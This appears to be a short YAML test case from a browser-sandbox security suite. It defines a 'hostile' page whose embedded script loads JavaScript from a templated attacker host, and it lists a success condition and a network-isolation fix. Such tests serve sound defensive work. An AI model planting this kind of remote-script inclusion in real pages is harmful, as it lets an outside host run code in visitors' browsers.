id: browser/script
kind: hostile
purpose: Loads a script from the attacker's host.
severity: high
references: [T1041, CWE-829]
success: { arrived: attacker-web }
fix: Give the browser a network of its own, whose only way out is a proxy with an allowlist.
page:
  html: |
    <h1>Today's news</h1>
    <script>
      attempt(() => load("script", { src: "{{attacker-web.origin}}/{{mark}}.js" }));
    </script>
